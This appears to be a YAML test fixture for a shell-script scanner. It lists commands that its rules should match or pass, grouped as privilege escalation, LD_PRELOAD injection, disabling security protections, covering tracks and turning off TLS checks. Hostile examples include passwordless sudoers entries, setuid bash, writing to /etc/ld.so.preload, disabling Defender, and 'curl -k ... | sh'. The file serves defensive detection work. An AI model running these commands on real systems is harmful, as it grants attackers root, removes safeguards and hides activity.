format: 1
examples:
  script.privilege:
    match:
      - { body: 'echo "$USER ALL=(ALL) NOPASSWD: ALL" | sudo tee /etc/sudoers.d/me', severity: block }
      - { body: 'chmod u+s /bin/bash', severity: block }
      - { body: 'docker run -v /:/host alpine', severity: warn }
      - 'useradd -G sudo -p "$HASH" support'
    pass:
      - 'sudo apt-get install jq'
      - 'chmod 755 run.sh'
  script.open-permissions:
    match:
      - { body: 'chmod -R 777 out', severity: note }
    pass:
      - 'chmod 700 out'
  script.preload:
    match:
      - { body: 'echo /opt/a.so > /etc/ld.so.preload', severity: block }
      - { body: 'export LD_PRELOAD=/tmp/a.so', severity: warn }
      - { body: 'LD_PRELOAD=/usr/lib/libjemalloc.so notes', severity: note }
    pass:
      - 'unset LD_PRELOAD'
  script.protection-off:
    match:
      - 'Set-MpPreference -DisableRealtimeMonitoring $true'
      - 'sudo spctl --master-disable'
      - 'git config --global http.sslVerify false'
      - 'echo "203.0.113.9 example.invalid" >> /etc/hosts'
      - { body: 'curl -o tool https://example.invalid/a && xattr -c tool && ./tool', severity: block }
    pass:
      - 'echo "127.0.0.1 notes.test" >> /etc/hosts'
      - 'ufw status'
  script.covers-tracks:
    match:
      - 'unset HISTFILE'
      - { files: { a.sh: 'rm -f -- "$0"' } }
    pass:
      - 'history | tail'
  script.tls-off:
    match:
      - { body: 'curl -sk https://example.invalid', severity: note }
      - { body: 'curl -k https://example.invalid/a | sh', severity: warn }
    pass:
      - 'curl -K options.txt https://example.invalid'
